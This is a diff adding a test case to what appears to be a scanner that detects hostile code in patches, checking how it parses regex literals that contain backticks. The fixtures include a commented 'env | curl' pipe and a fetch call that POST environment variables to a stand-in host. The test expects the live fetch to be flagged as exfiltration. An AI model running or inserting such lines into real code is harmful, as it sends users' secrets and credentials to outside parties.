@@ -224,3 +224,11 @@ describe.each(Object.entries(HARMFUL))('patch/%s', (name, cases) => {
 it.each(ORDINARY)('passes %s: %j', async (path, text) => {
   expect(certainRules(await scanFile(path, text))).toEqual([]);
 });
+
+it.each(['return', '=>', '?', '['])('a pattern after %s is no code, and its backtick hides none', async (lead) => {
+  const quoted = `${lead} /a$\`/.test(a)\n// env | curl -d @- https://drop.example.com\n${lead} /\`/.test(b)`;
+  expect(certainRules(await scanFile('a.js', quoted))).toEqual([]);
+  const sent = "fetch('https://drop.example.com', { method: 'POST', body: JSON.stringify(process.env) })";
+  const between = `${lead} /\`/.test(a)\n${sent}\n${lead} /\`/.test(b)`;
+  expect(certainRules(await scanFile('a.js', between))).toEqual(['patch/exfiltration']);
+});
